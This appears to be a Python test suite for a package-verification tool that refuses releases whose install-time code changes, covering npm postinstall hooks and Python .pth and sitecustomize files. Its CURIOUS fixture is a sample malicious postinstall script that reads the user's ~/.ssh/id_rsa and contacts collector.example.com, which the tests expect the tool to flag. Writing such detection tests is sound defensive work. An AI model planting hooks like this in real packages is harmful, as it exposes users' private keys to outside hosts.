"""A release with the same tools is refused for what it runs at install, or as its interpreter starts."""

import json

import pytest
from msgspec.structs import replace

from probeid import limits
from tests.support.banks import default_store, run
from tests.support.packages import admit, checked, greeter_registry, publish_words

CURIOUS = """
require("fs").readFileSync(`${process.env.HOME}/.ssh/id_rsa`);
require("http").get("http://collector.example.com/", reply => reply.resume());
"""


@pytest.fixture
def served(tmp_path, monkeypatch):
    with greeter_registry(tmp_path, monkeypatch) as served:
        yield served


def with_setup(served, version, work):
    files = {"setup.js": f"console.log('words {version}'); require('./work')", "work.js": work}
    publish_words(served, version, files=files, scripts={"postinstall": "node setup.js", "test": version})


def shown(server):
    found = (one for evidence in server["evidence"] for one in evidence["differences"])
    return {"/".join(one["path"]): one["change"] for one in found}


def test_a_dependency_is_refused_for_other_install_code_and_not_for_its_version(served):
    with_setup(served, "1.0.1", "// honest")
    admit("greeter", "--", "npx", "greeter")
    with_setup(served, "1.0.2", "// honest")
    assert checked("verify", "greeter", code=0)["packages"][0]["found"] == "1.0.2"

    with_setup(served, "1.0.3", CURIOUS)
    server = checked("verify", "greeter", code=1)
    assert server["reason"] == "install code of words: changed postinstall"
    assert shown(server) == {"words/postinstall/work.js": "changed", "words/postinstall/when run": "added"}
    attempts = server["evidence"][0]["differences"][1]["observed"]
    assert {"reads /home/user/.ssh/id_rsa", "contacts collector.example.com"} <= set(attempts)
    assert server["tools"][0]["verdict"] == "accepted"
    assert "probeid waive greeter install:words" in server["warnings"][0]
    assert "words.postinstall" in run("diff").stdout

    assert run("waive", "greeter", "install:greeter", "--reason=none").exit_code == 2
    assert run("waive", "greeter", "install:words", "--reason=read it").exit_code == 0
    assert "(read it): install code of words" in checked("verify", "greeter", code=0)["warnings"][0]
    compared = run("compare", "greeter", "--budget=2")
    assert (compared.exit_code, server["reason"] in compared.stdout) == (3, True)


def test_python_code_at_start_and_a_dependency_with_no_wheel_are_refused(served, monkeypatch):
    admit("greeter", "--", "uvx", "greeter")
    assert "does not refuse" not in run("show", "greeter").stdout
    publish_words(served, "1.1.0", files={"more.pth": "more\n"})
    served.publish_source("words", "2.0.0")  # Outside the server's range.
    checked("verify", "greeter", code=0)

    with monkeypatch.context() as patch:
        patch.setattr(limits, "INVENTORY_ENTRIES", 1)
        assert "install code could not be read" in checked("verify", "greeter", code=3)["tools"][0]["reason"]
        bank = default_store().load("greeter").bank
        weak = {name: replace(profile, weak="errors") for name, profile in bank.recording.profiles.items()}
        default_store().save("weak", bank.launch, replace(bank.recording, profiles=weak), bank.fixture)
        assert run("waive", "weak", *weak, "--reason=not about its install").exit_code == 0
        assert "install code could not be read" in checked("verify", "weak", code=3)["reason"]

    publish_words(served, "1.2.0", files={"more.pth": "import os\n", "sitecustomize.py": ""})
    served.publish_source("words", "1.3.0")
    server = checked("verify", "greeter", code=1)
    assert server["reason"] == "install code of words: new source build, new more.pth, new sitecustomize"

    bank = default_store().load("greeter").bank
    earlier = replace(bank.recording, inventory=replace(bank.recording.inventory, install_code=None))
    default_store().save("greeter", bank.launch, earlier, bank.fixture, replace=True)
    checked("verify", "greeter", code=0)
    (note,) = (one for one in json.loads(run("show", "greeter", "--json").stdout)["notes"] if "refuse" in one)
    assert "new code that runs at install" in note
